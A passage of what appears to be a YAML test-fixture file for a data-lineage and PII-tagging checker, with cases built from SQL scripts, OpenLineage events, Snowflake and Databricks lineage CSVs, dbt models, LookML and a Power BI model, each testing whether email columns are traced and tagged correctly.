      q0,2025-03-01 10:00:00.000 +0000,ETL,"[{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columns"": [{""columnName"": ""EMAIL"", ""columnId"": 0}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columns"": [{""columnName"": ""EMAIL"", ""columnId"": 0}]}]",[],
      q1,2025-03-01 10:01:00.000 +0000,ETL,"[{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.ORDERS"", ""objectId"": 5, ""columns"": [{""columnName"": ""ID"", ""columnId"": 0}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.ORDERS"", ""objectId"": 5, ""columns"": [{""columnName"": ""ID"", ""columnId"": 0}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""PROD.DW.MAILED"", ""objectId"": 6, ""columns"": [{""columnName"": ""ID"", ""directSources"": [{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.ORDERS"", ""objectId"": 5, ""columnName"": ""ID""}], ""baseSources"": [{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.ORDERS"", ""objectId"": 5, ""columnName"": ""ID""}]}, {""columnName"": ""EMAIL"", ""directSources"": [], ""baseSources"": []}]}]",
a sheet's filter is on another column than the one that it fetches:
  rule: gap
  files:
    m.csv: |
      Source Table,Source Column,Target Table,Target Column,Kind,Expression
      shop.customers,id,dw.de_list,customer_id,filter,country = 'DE'
      shop.customers,email,dw.de_list,recipient,filter,country = 'DE'
a log's DROP is on another instance:
  rule: gap
  dialect: postgres
  files:
    q.csv: |
      event_time,instance,user_name,query_text
      2025-03-01 10:00:00,pg-prod,etl,"create table dw.contacts as select id, email from shop.customers"
      2025-03-01 11:00:00,pg-staging,etl,drop table dw.contacts
a sheet lists the tag that a copy should have:
  rule: unmatched-tag
  files:
    m.csv: |
      Source Table,Source Column,Target Table,Target Column,Kind,Expression
      shop.customers,email,dw.contacts,email,copy,
    t2.csv: |
      Table,Column,Classification,Current Tag,Gap
      dw.contacts,email,PII,none,Yes
a parent run drops a table at its start, and its child fills it:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "START", "eventTime": "2025-03-01T10:00:00Z", "producer": "https://example.com/p", "run": {"runId": "3f10dbe8-4cbd-5e31-9b1f-af0cb9dda9cf", "facets": {}}, "job": {"namespace": "etl", "name": "task", "facets": {}}, "inputs": [], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.contacts", "facets": {"lifecycleStateChange": {"lifecycleStateChange": "DROP"}}}]}
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T10:05:00Z", "producer": "https://example.com/p", "run": {"runId": "9fb6b08e-9e55-57c9-a93b-e0db1a047243", "facets": {"parent": {"run": {"runId": "3f10dbe8-4cbd-5e31-9b1f-af0cb9dda9cf"}, "job": {"namespace": "etl", "name": "task"}}}}, "job": {"namespace": "etl", "name": "task.child", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "text"}, {"name": "email", "type": "text"}, {"name": "country", "type": "text"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.contacts", "facets": {"schema": {"fields": [{"name": "id", "type": "text"}, {"name": "addr", "type": "text"}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "addr": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}, "lifecycleStateChange": {"lifecycleStateChange": "CREATE"}}}]}
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T10:06:00Z", "producer": "https://example.com/p", "run": {"runId": "3f10dbe8-4cbd-5e31-9b1f-af0cb9dda9cf", "facets": {}}, "job": {"namespace": "etl", "name": "task", "facets": {}}, "inputs": [], "outputs": []}
Oracle's output buffer is read back:
  rule: blind-spot
  dialect: oracle
  files:
    a.sql: |
      create table dw.job_log (txt varchar2(4000));
      create or replace procedure dw.report as begin
       for r in (select email from shop.customers) loop dbms_output.put_line('sent to ' || r.email); end loop;
      end;
      /
      declare l varchar2(4000); s integer;
      begin dbms_output.enable(null); dw.report;
       loop dbms_output.get_line(l, s); exit when s <> 0; insert into dw.job_log (txt) values (l); end loop; commit;
      end;
      /
a script reads a derived table that Looker publishes:
  rule: unmatched-tag
  dialect: postgres
  files:
    a.sql: |
      create table dw.contacts as select email from looker_scratch.wh_m_mailing;
    bt.csv: |
      asset,column,tag
      lk.mailing.derived_table,email,PII
    lk/c.view.lkml: |
      view: customers { sql_table_name: shop.customers ;;
       dimension: id { primary_key: yes }
       dimension: country {}
       dimension: email { tags: ["PII"] }
        }
      view: mailing { derived_table: { sql: select id, email from shop.customers ;; sql_trigger_value: select current_date ;; publish_as_db_view: yes }
       dimension: id {}
       dimension: email { tags: ["PII"] } }
    lk/m.model.lkml: |
      connection: "wh"
      include: "*.view.lkml"
      explore: customers {}
Trino reads the source through a catalog:
  rule: unmatched-tag
  dialect: postgres
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T10:00:00Z", "producer": "https://example.com/p", "run": {"runId": "66813eba-a171-53e2-8ead-ebb998478b12"}, "job": {"namespace": "etl", "name": "copy", "facets": {}}, "inputs": [{"namespace": "trino://t:8080", "name": "pg.shop.customers", "facets": {}}], "outputs": [{"namespace": "trino://t:8080", "name": "lake.dw.contacts", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "trino://t:8080", "name": "pg.shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "email": {"inputFields": [{"namespace": "trino://t:8080", "name": "pg.shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
a sheet calls a grouping key an aggregate:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.by_customer,email,aggregate,Count of orders per email
an event overwrites a namesake on another port:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T10:00:00Z", "producer": "https://example.com/p", "run": {"runId": "66813eba-a171-53e2-8ead-ebb998478b12"}, "job": {"namespace": "etl", "name": "copy", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.contacts", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T11:00:00Z", "producer": "https://example.com/p", "run": {"runId": "be5eb051-a0d5-5a54-bbca-dca03e6486a8"}, "job": {"namespace": "etl", "name": "leads", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.leads", "facets": {}}], "outputs": [{"namespace": "postgres://db:5433", "name": "dw.contacts", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.leads", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.leads", "field": "label", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}, "lifecycleStateChange": {"lifecycleStateChange": "OVERWRITE"}}}]}
an event overwrites a namesake in another database of its host:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T10:00:00Z", "producer": "https://example.com/p", "run": {"runId": "66813eba-a171-53e2-8ead-ebb998478b12"}, "job": {"namespace": "etl", "name": "copy", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "sqlserver://db:1433;databaseName=prod", "name": "dw.contacts", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T11:00:00Z", "producer": "https://example.com/p", "run": {"runId": "be5eb051-a0d5-5a54-bbca-dca03e6486a8"}, "job": {"namespace": "etl", "name": "leads", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.leads", "facets": {}}], "outputs": [{"namespace": "sqlserver://db:1433;databaseName=test", "name": "dw.contacts", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.leads", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.leads", "field": "label", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}, "lifecycleStateChange": {"lifecycleStateChange": "OVERWRITE"}}}]}
a sheet's mask matches one domain:
  rule: gap
  dialect: snowflake
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.contacts,addr,mask,"regexp_replace(email, '^.*@example\.com$', '***')"
a sheet's mask matches only lower case:
  rule: gap
  dialect: snowflake
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.contacts,addr,mask,"regexp_replace(email, '^[a-z.]+@', '***@')"
a tracker says that a tag is not deployed:
  rule: unmatched-tag
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.contacts,email,copy,
    t.csv: |
      asset,column,tag,Deployed to prod?
      dw.contacts,email,PII,No
a tag is listed for the stage UAT:
  rule: unmatched-tag
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.contacts,email,copy,
    t.csv: |
      asset,column,tag,stage
      dw.contacts,email,PII,UAT
      shop.customers,email,PII,PROD
a column's value overrides its table's:
  rule: unmatched-tag
  dialect: snowflake
  files:
    b.sql: |
      create table prod.shop.customers (id int, email string, country string);
    t.csv: |
      asset,column,tag
      prod.shop.customers,email,PII
    x/ah.csv: |
      QUERY_ID,QUERY_START_TIME,USER_NAME,DIRECT_OBJECTS_ACCESSED,BASE_OBJECTS_ACCESSED,OBJECTS_MODIFIED,OBJECT_MODIFIED_BY_DDL
      q1,2025-03-01 10:00:00,ETL,"[{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columns"": [{""columnId"": 10, ""columnName"": ""EMAIL""}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columns"": [{""columnId"": 10, ""columnName"": ""EMAIL""}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""PROD.DW.CONTACTS"", ""objectId"": 2, ""columns"": [{""columnId"": 20, ""columnName"": ""EMAIL"", ""directSources"": [{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columnName"": ""EMAIL""}], ""baseSources"": [{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columnName"": ""EMAIL""}]}]}]",
    x/tr.csv: |
      TAG_DATABASE,TAG_SCHEMA,TAG_ID,TAG_NAME,TAG_VALUE,OBJECT_DATABASE,OBJECT_SCHEMA,OBJECT_ID,OBJECT_NAME,OBJECT_DELETED,DOMAIN,COLUMN_ID,COLUMN_NAME
      GOV,TAGS,5,CLASSIFICATION,PII,PROD,DW,2,CONTACTS,,TABLE,,
      GOV,TAGS,5,CLASSIFICATION,INTERNAL,PROD,DW,2,CONTACTS,,COLUMN,20,EMAIL
a column's value is none, and its table's is PII:
  rule: unmatched-tag
  dialect: snowflake
  files:
    b.sql: |
      create table prod.shop.customers (id int, email string, country string);
    t.csv: |
      asset,column,tag
      prod.shop.customers,email,PII
    x/ah.csv: |
      QUERY_ID,QUERY_START_TIME,USER_NAME,DIRECT_OBJECTS_ACCESSED,BASE_OBJECTS_ACCESSED,OBJECTS_MODIFIED,OBJECT_MODIFIED_BY_DDL
      q1,2025-03-01 10:00:00,ETL,"[{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columns"": [{""columnId"": 10, ""columnName"": ""EMAIL""}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columns"": [{""columnId"": 10, ""columnName"": ""EMAIL""}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""PROD.DW.CONTACTS"", ""objectId"": 2, ""columns"": [{""columnId"": 20, ""columnName"": ""EMAIL"", ""directSources"": [{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columnName"": ""EMAIL""}], ""baseSources"": [{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columnName"": ""EMAIL""}]}]}]",
    x/tr.csv: |
      TAG_DATABASE,TAG_SCHEMA,TAG_ID,TAG_NAME,TAG_VALUE,OBJECT_DATABASE,OBJECT_SCHEMA,OBJECT_ID,OBJECT_NAME,OBJECT_DELETED,DOMAIN,COLUMN_ID,COLUMN_NAME
      GOV,TAGS,5,CLASSIFICATION,PII,PROD,DW,2,CONTACTS,,TABLE,,
      GOV,TAGS,5,CLASSIFICATION,NONE,PROD,DW,2,CONTACTS,,COLUMN,20,EMAIL
a notebook reads before midnight and writes after it:
  rule: gap
  dialect: databricks
  files:
    b.sql: |
      create table prod.shop.customers (id int, email string, country string);
    t.csv: |
      asset,column,tag
      prod.shop.customers,email,PII
    x/c.csv: |
      entity_type,entity_id,entity_run_id,source_table_full_name,source_path,source_type,source_column_name,target_table_full_name,target_path,target_type,target_column_name,created_by,event_time
      NOTEBOOK,7,,prod.shop.customers,,TABLE,email,,,,,a@x.io,2025-03-01 23:58:00
    x/t.csv: |
      entity_type,entity_id,entity_run_id,source_table_full_name,source_path,source_type,target_table_full_name,target_path,target_type,created_by,event_time
      NOTEBOOK,7,,prod.shop.customers,,TABLE,,,,a@x.io,2025-03-01 23:58:00
      NOTEBOOK,7,,,,,prod.dw.contacts,,TABLE,a@x.io,2025-03-02 00:03:00
REPLACE swaps a quoted literal of a template for a column:
  rule: gap
  dialect: tsql
  files:
    j.sql: |
      create table dw.contacts (id int, contact varchar(200));
      go
      create procedure dw.load_contacts @raw bit as
      begin
        declare @sql nvarchar(max) = N'insert into dw.contacts (id, contact) select id, ''hidden'' from shop.customers';
        if @raw = 1 set @sql = replace(@sql, '''hidden''', 'email');
        exec sp_executesql @sql;
      end
      go
an event says OVERWRITE, and its SQL only updates:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-03-01T10:00:00Z", "producer": "https://x", "run": {"runId": "8cf757cf-7c7a-52b8-acd3-89cdf8d62cb3"}, "job": {"namespace": "etl", "name": "fill", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.contacts", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "contact", "type": "string"}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "contact": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
      {"eventType": "COMPLETE", "eventTime": "2026-03-01T11:00:00Z", "producer": "https://x", "run": {"runId": "31e00b9a-a0b2-5df7-b057-79299ebd5659"}, "job": {"namespace": "etl", "name": "fix", "facets": {"sql": {"query": "update dw.contacts set id = i.new_id from crm.ids i where i.old_id = dw.contacts.id"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "crm.ids", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.contacts", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "contact", "type": "string"}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "crm.ids", "field": "new_id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}, "lifecycleStateChange": {"lifecycleStateChange": "OVERWRITE"}}}]}
a tracker's ticket for the tag is still to do:
  rule: unmatched-tag
  files:
    j.sql: |
      create table dw.contacts as select id, email from shop.customers;
    t2.csv: |
      Table,Column,Tag,Ticket,Ticket State,Date Applied
      shop.customers,email,PII,GOV-101,Done,2026-01-10
      dw.contacts,email,PII,GOV-188,To Do,
a sheet's row says where else it is written:
  rule: gap
  files:
    m.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression,Also written to
      shop.customers,email,dw.contacts,email,copy,,dw.contacts_hist
    t2.csv: |
      asset,column,tag
      dw.contacts,email,PII
a consumer reads a topic's whole value:
  rule: unmatched-tag
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T01:00:00Z", "producer": "https://example.com/p", "run": {"runId": "d1b17fbc-acfe-55f0-8b22-305b724a25de"}, "job": {"namespace": "etl", "name": "cdc", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "kafka://b1:9092", "name": "customers.v1", "facets": {"schema": {"fields": [{"name": "id", "type": "text"}, {"name": "email", "type": "text"}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}, "tags": {"tags": [{"key": "pii", "value": "true", "field": "email"}]}}}]}
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T02:00:00Z", "producer": "https://example.com/p", "run": {"runId": "bf26d520-689c-51e6-9f4e-e2ce0ddac7fa"}, "job": {"namespace": "etl", "name": "sink", "facets": {}}, "inputs": [{"namespace": "kafka://b1:9092", "name": "customers.v1", "facets": {"schema": {"fields": [{"name": "key", "type": "text"}, {"name": "value", "type": "text"}, {"name": "offset", "type": "text"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.raw", "facets": {"schema": {"fields": [{"name": "payload", "type": "text"}]}, "columnLineage": {"fields": {"payload": {"inputFields": [{"namespace": "kafka://b1:9092", "name": "customers.v1", "field": "value", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
an event gives a column no inputs, and only a script lists its namesake:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T01:00:00Z", "producer": "https://example.com/p", "run": {"runId": "e165b29a-19dc-5881-bea3-449948b31a8c"}, "job": {"namespace": "etl", "name": "j", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.c", "facets": {"schema": {"fields": [{"name": "id", "type": "text"}, {"name": "email", "type": "text"}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "email": {"inputFields": []}}}}}]}
Databricks traces one of a run's two statements by column:
  rule: gap
  dialect: databricks
  files:
    x/c.csv: |
      entity_type,entity_id,entity_run_id,source_table_full_name,source_path,source_type,target_table_full_name,target_path,target_type,created_by,event_time,statement_id,source_column_name,target_column_name
      JOB,11,r1,prod.shop.customers,,TABLE,prod.dw.c,,TABLE,etl@example.com,2025-03-01T01:00:00Z,s1,id,id
    ddl.sql: |
      create table prod.dw.c (id int, email string);
    x/t.csv: |
      entity_type,entity_id,entity_run_id,source_table_full_name,source_path,source_type,target_table_full_name,target_path,target_type,created_by,event_time,statement_id
      JOB,11,r1,prod.shop.customers,,TABLE,prod.dw.c,,TABLE,etl@example.com,2025-03-01T01:00:00Z,s1
      JOB,11,r1,prod.shop.customers,,TABLE,prod.dw.c,,TABLE,etl@example.com,2025-03-01T01:30:00Z,s2
a load from a stage fills a column that lacks the tag:
  rule: unmatched-tag
  files:
    x/a.csv: |
      query_id,query_start_time,user_name,direct_objects_accessed,base_objects_accessed,objects_modified,object_modified_by_ddl
      1,2025-03-01 01:00:00.000 +0000,ETL,"[{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columns"": [{""columnName"": ""ID"", ""columnId"": 10}, {""columnName"": ""EMAIL"", ""columnId"": 11}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columns"": [{""columnName"": ""ID"", ""columnId"": 10}, {""columnName"": ""EMAIL"", ""columnId"": 11}]}]","[{""objectDomain"": ""Stage"", ""objectName"": ""PROD.DW.OUT"", ""objectId"": 5, ""stageKind"": ""Internal Named""}]",
      2,2025-03-01 02:00:00.000 +0000,ETL,"[{""objectDomain"": ""Stage"", ""objectName"": ""PROD.DW.OUT"", ""objectId"": 5, ""stageKind"": ""Internal Named""}]","[{""objectDomain"": ""Stage"", ""objectName"": ""PROD.DW.OUT"", ""objectId"": 5, ""stageKind"": ""Internal Named""}]","[{""objectDomain"": ""Table"", ""objectName"": ""PROD.DW.C"", ""objectId"": 2, ""columns"": [{""columnName"": ""ID"", ""columnId"": 20, ""directSources"": [], ""baseSources"": []}, {""columnName"": ""EMAIL"", ""columnId"": 21, ""directSources"": [], ""baseSources"": []}, {""columnName"": ""PHONE"", ""columnId"": 22, ""directSources"": [], ""baseSources"": []}]}]",
    t2.csv: |
      asset,column,tag
      PROD.DW.OUT,,PII
      PROD.DW.C,PHONE,PII
a sheet's star row names a history table too:
  rule: gap
  files:
    e.csv: |
      source_table,source_column,target_table,target_column,history_table
      shop.customers,*,dw.c,*,dw.c_hist
    t.csv: |
      asset,column,tag
      dw.c,email,PII
a MySQL handler logs a variable that is set later:
  dialect: mysql
  rule: gap
  files:
    job.sql: |
      delimiter //
      create procedure p() begin
        declare v varchar(200);
        declare exit handler for sqlexception insert into dw.errors (v) values (v);
        select email into v from shop.customers limit 1;
        insert into dw.y (id) select id from shop.customers;
      end //
a MySQL handler's block logs a variable that is set later:
  dialect: mysql
  rule: gap
  files:
    job.sql: |
      delimiter //
      create procedure p() begin
        declare v varchar(200);
        declare exit handler for sqlexception begin
          rollback;
          if v is not null then insert into dw.errors (v) values (v); end if;
        end;
        select email into v from shop.customers limit 1;
      end //
a MySQL handler keeps a variable for the rest of its block:
  dialect: mysql
  rule: gap
  files:
    job.sql: |
      delimiter //
      create procedure p() begin
        declare v, failed varchar(200);
        declare continue handler for sqlexception set failed = v;
        select email into v from shop.customers limit 1;
        insert into dw.y (id) select id from shop.customers;
        insert into dw.errors (v) values (failed);
      end //
a MySQL handler of several conditions only rolls back:
  dialect: mysql
  rule: gap
  files:
    job.sql: |
      delimiter //
      create procedure p() begin
        declare v varchar(200);
        declare exit handler for not found, sqlstate value '23000', 1062 rollback;
        select email into v from shop.customers limit 1;
        insert into dw.x (v) values (v);
      end //
a MySQL handler's DROP may not run:
  dialect: mysql
  rule: gap
  files:
    job.sql: |
      delimiter //
      create procedure p() begin
        declare exit handler for sqlexception drop table dw.x;
        create table dw.x as select email from shop.customers;
      end //
a model that is incremental only in production masks its new rows:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
    p/models/m.sql: |
      {{ config(materialized='incremental' if target.name == 'prod' else 'table') }}
      select id, email from shop.customers
  then:
    - p/models/m.sql: |
        {{ config(materialized='incremental' if target.name == 'prod' else 'table') }}
        select id, 'hidden' as email from shop.customers
a project that is incremental only in production masks its new rows:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      models:
        p:
          +materialized: "{{ 'incremental' if target.name == 'prod' else 'table' }}"
    p/models/m.sql: |
      select id, email from shop.customers
  then:
    - p/models/m.sql: |
        select id, 'hidden' as email from shop.customers
a column is selected if an environment variable contains its name:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
    p/models/m.sql: |
      select id {% if 'email' in env_var('EXTRA', 'country') %}, email{% endif %} from shop.customers
a column is selected if an environment variable lists it:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
    p/models/m.sql: |
      select id {% if 'email' in env_var('EXTRA', 'country').split(',') %}, email{% endif %} from shop.customers
a sheet's expression names a third table's column in full:
  rule: gap
  files:
    e.csv: |
      source_table,source_column,target_table,target_column,expression
      shop.orders,customer_id,dw.o,buyer,"coalesce(shop.customers.email, customer_id)"
a sheet's expression uses a column that another row fills:
  rule: unmatched-tag
  files:
    e.csv: |
      source_table,source_column,target_table,target_column,expression
      shop.customers,email,dw.c,contact,
      shop.customers,id,dw.c,label,"concat(id, contact)"
    t.csv: |
      asset,column,tag
      dw.c,contact,PII
a table's columns are loaded after a script that fills it by position:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      insert into dw.x select id, email, country from shop.customers;
    t.csv: |
      asset,column,tag
      dw.x,email,PII
  then:
    - ddl.sql: |
        create table dw.x (id int, contact text, email text);
a Power BI field parameter offers the address:
  dialect: postgres
  rule: gap
  files:
    pr/M.SemanticModel/model.bim: |
      {"name": "M", "compatibilityLevel": 1567, "model": {"tables": [{"name": "C", "columns": [{"name": "id", "dataType": "string", "sourceColumn": "id"}, {"name": "email", "dataType": "string", "sourceColumn": "email"}, {"name": "country", "dataType": "string", "sourceColumn": "country"}], "partitions": [{"name": "C", "mode": "import", "source": {"type": "m", "expression": "let S=PostgreSQL.Database(\"db\",\"db\"), T=S{[Schema=\"shop\",Item=\"customers\"]}[Data], R=T in R"}}]}, {"name": "Pick", "columns": [{"type": "calculatedTableColumn", "name": "Pick", "sourceColumn": "[Value1]", "dataType": "string", "relatedColumnDetails": {"groupByColumns": [{"groupingColumn": "Pick Fields"}]}}, {"type": "calculatedTableColumn", "name": "Pick Fields", "sourceColumn": "[Value2]", "dataType": "string", "isHidden": true, "extendedProperties": [{"type": "json", "name": "ParameterMetadata", "value": {"version": 3, "kind": 2}}]}, {"type": "calculatedTableColumn", "name": "Pick Order", "sourceColumn": "[Value3]", "dataType": "int64"}], "partitions": [{"name": "Pick", "mode": "import", "source": {"type": "calculated", "expression": "{(\"Country\", NAMEOF('C'[country]), 0), (\"Email\", NAMEOF('C'[email]), 1)}"}}]}]}}
    pr/M.SemanticModel/definition.pbism: |
      {"version":"1.0"}
    pr/M.pbip: |
      {"version":"1.0","artifacts":[{"report":{"path":"M.Report"}}]}
    pr/M.Report/definition.pbir: |
      {"version":"4.0","datasetReference":{"byPath":{"path":"../M.SemanticModel"}}}
    pr/M.Report/definition/report.json: |
      {}
    pr/M.Report/definition/pages/p/page.json: |
      {"name":"p","displayName":"P"}
    pr/M.Report/definition/pages/p/visuals/v/visual.json: |
      {"name": "v", "visual": {"visualType": "tableEx", "query": {"queryState": {"Values": {"projections": [{"field": {"Column": {"Expression": {"SourceRef": {"Entity": "C"}}, "Property": "country"}}, "queryRef": "x"}], "fieldParameters": [{"parameterExpr": {"Column": {"Expression": {"SourceRef": {"Entity": "Pick"}}, "Property": "Pick"}}, "index": 0, "length": 1}]}}}}}
    t2.csv: |
      asset,column,tag
      M.C,email,PII
a report with a field parameter is loaded without its model:
  dialect: postgres
  rule: blind-spot
  files:
    model/M.bim: |
      {"name": "M", "compatibilityLevel": 1567, "model": {"tables": [{"name": "C", "columns": [{"name": "id", "dataType": "string", "sourceColumn": "id"}, {"name": "email", "dataType": "string", "sourceColumn": "email"}, {"name": "country", "dataType": "string", "sourceColumn": "country"}], "partitions": [{"name": "C", "mode": "import", "source": {"type": "m", "expression": "let S=PostgreSQL.Database(\"db\",\"db\"), T=S{[Schema=\"shop\",Item=\"customers\"]}[Data], R=T in R"}}]}, {"name": "Pick", "columns": [{"type": "calculatedTableColumn", "name": "Pick", "sourceColumn": "[Value1]", "dataType": "string", "relatedColumnDetails": {"groupByColumns": [{"groupingColumn": "Pick Fields"}]}}, {"type": "calculatedTableColumn", "name": "Pick Fields", "sourceColumn": "[Value2]", "dataType": "string", "isHidden": true, "extendedProperties": [{"type": "json", "name": "ParameterMetadata", "value": {"version": 3, "kind": 2}}]}, {"type": "calculatedTableColumn", "name": "Pick Order", "sourceColumn": "[Value3]", "dataType": "int64"}], "partitions": [{"name": "Pick", "mode": "import", "source": {"type": "calculated", "expression": "{(\"Country\", NAMEOF('C'[country]), 0), (\"Email\", NAMEOF('C'[email]), 1)}"}}]}]}}
